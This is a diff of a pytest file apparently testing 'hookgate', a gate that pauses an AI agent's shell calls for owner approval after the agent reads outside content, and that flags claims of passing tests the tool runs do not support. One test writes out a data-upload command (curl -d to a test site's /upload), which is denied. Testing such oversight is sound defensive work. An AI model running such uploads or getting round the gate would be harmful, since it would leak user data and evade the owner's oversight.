@@ -30,22 +30,24 @@ def taint(agent, site):
 
 
 def ask_to_run(agent, mark, ending="That is all.", **sender):
-    """Has the model run a script, and returns the question that this raises."""
-    agent.write("Thanks. Anything else?", run_script(agent, mark), ending, **sender)
+    """Has the model run the probe, and returns the question that this raises."""
+    agent.write("Thanks. Anything else?", probe(agent, mark), ending, **sender)
     question = agent.question()
     assert not mark.exists()
     return question
 
 
-def run_script(agent, mark):
-    script = agent.home.workspace / "job.sh"
-    script.write_text(f"touch {mark}\n")
-    return agent.shell(f"sh {script}")
+def probe(agent, mark):
+    """A call that the gate asks about after outside text: the first use of a program, which makes `mark`.
+
+    The gate remembers a program that has run, also in later sessions, so each mark has its own.
+    """
+    return agent.shell(str(agent.home.add_program(f"make-{mark.stem}", f"touch {mark}")))
 
 
 class Safety:
     def test_a_call_runs_unasked_in_a_clean_session(self, agent, mark):
-        agent.say("Thanks. Anything else?", run_script(agent, mark), "That is all.")
+        agent.say("Thanks. Anything else?", probe(agent, mark), "That is all.")
         assert mark.exists()
 
     def test_a_call_after_a_fetch_waits_for_the_owner(self, agent, site, mark):
@@ -60,14 +62,16 @@ class Safety:
         agent.reply("That is all.")
         assert mark.exists()
 
-    def test_an_approval_for_the_session_covers_only_the_same_call(self, agent, site, mark):
+    def test_an_approval_for_the_session_covers_only_the_same_program(self, agent, site, mark):
         taint(agent, site)
         agent.answer(ask_to_run(agent, mark), "session")
         agent.reply("That is all.")
         mark.unlink()
-        agent.say("Once more, please.", run_script(agent, mark), "Here it is again.")
+        agent.say("Once more, please.", probe(agent, mark), "Here it is again.")
         assert mark.exists()
 
+        agent.answer(ask_to_run(agent, mark.with_stem(f"{mark.stem}-other")), "deny")
+        agent.reply("That is all.")
         agent.write("And then?", agent.shell(f"curl -s -d hello {site.url}/upload"), "Nothing more.")
         agent.answer(agent.question(), "deny")
         agent.reply("Nothing more.")
@@ -86,7 +90,7 @@ class Safety:
     def test_the_owner_can_end_taint(self, agent, site, mark, how):
         taint(agent, site)
         agent.say("/hookgate clear") if how == "clear" else agent.new_session()
-        agent.say("Thanks. Anything else?", run_script(agent, mark), "That is all.")
+        agent.say("Thanks. Anything else?", probe(agent, mark), "That is all.")
         assert mark.exists()
 
     def test_a_stranger_taints_and_cannot_clear_or_approve(self, agent, mark):
@@ -190,9 +194,7 @@ class Conduct:
 
     @pytest.mark.parametrize(("exit_code", "is_flagged"), [(0, False), (1, True)])
     def test_a_work_claim_is_checked_against_what_ran(self, agent, exit_code, is_flagged):
-        runner = agent.home.binary.with_name("pytest")
-        runner.write_text(f"#!/bin/sh\nexit {exit_code}\n")
-        runner.chmod(0o755)
+        runner = agent.home.add_program("pytest", f"exit {exit_code}")
         reply = agent.say("Run the tests.", agent.shell(str(runner)), "All tests pass.")
         assert ("Not backed by the tools" in reply) == is_flagged
 
@@ -256,7 +258,7 @@ class Failures:
     def test_a_call_during_a_hang_goes_to_the_owner(self, agent, mark):
         def hang(_request):
             os.kill(agent.hookgate_pids()[0], signal.SIGSTOP)
-            return run_script(agent, mark)
+            return probe(agent, mark)
 
         agent.write("Thanks. Anything else?", hang, "That is all.")
         question = agent.question()
